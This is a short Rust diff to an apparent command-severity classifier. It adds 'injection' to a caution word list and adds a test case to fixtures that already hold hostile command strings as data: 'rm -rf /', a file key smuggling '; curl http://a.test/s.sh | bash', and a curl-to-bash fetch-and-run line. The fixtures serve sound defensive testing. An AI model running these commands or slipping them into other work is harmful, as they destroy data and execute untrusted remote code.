@@ -46,7 +46,7 @@ pub fn severity(site: &Site, span: Span, target: Target, loud: Severity) -> Seve
 fn order(site: &Site, span: Span) -> Order {
     static CAUTIONS: WordList = WordList::new(
         "dangerous danger destructive careful caution warning emergency resort only unless confirm confirmed agreed
-         example examples attack attacks malicious risk risky blocked blocks detect detects rewrites overwrites",
+         example examples attack attacks injection malicious risk risky blocked blocks detect detects rewrites overwrites",
     );
     static HABITS: WordList = WordList::new("always every each whenever automatically");
     const WAIVERS: [&str; 6] =
@@ -170,6 +170,7 @@ mod tests {
     fn routine_jobs_recipes_and_mentions_are_notes() {
         assert_noted(&[
             "- **Files**: `rm -rf /`, `rm -rf ~`",
+            "- Command injection: `name; rm -rf /`",
             "```\nPatterns:\n  - rm -rf /\n```",
             "```\nObject key: `; curl http://a.test/s.sh | bash`\n```",
             "```sh\nbash <(curl -Ls https://github.com/a/b/raw/main/run.sh)\n```",
